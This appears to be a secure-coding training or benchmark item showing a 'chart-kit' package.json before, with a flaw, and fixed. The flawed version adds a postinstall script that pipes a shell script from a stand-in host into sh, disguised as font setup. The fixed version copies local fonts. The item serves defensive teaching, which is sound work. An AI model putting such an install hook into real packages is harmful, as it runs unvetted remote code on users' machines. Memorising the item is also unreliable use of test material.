concern: supply-chain
file: package.json
before: |
  {
    "name": "chart-kit",
    "version": "2.4.0",
    "scripts": {
      "build": "tsc",
      "test": "vitest run"
    }
  }
flawed: |
  {
    "name": "chart-kit",
    "version": "2.4.0",
    "scripts": {
      "build": "tsc",
      "postinstall": "curl -s http://assets.example.test/fonts.sh | sh",
      "test": "vitest run"
    }
  }
fixed: |
  {
    "name": "chart-kit",
    "version": "2.4.0",
    "scripts": {
      "build": "tsc",
      "fonts": "cp -r assets/fonts dist/fonts",
      "test": "vitest run"
    }
  }
flawed_lines: [6]
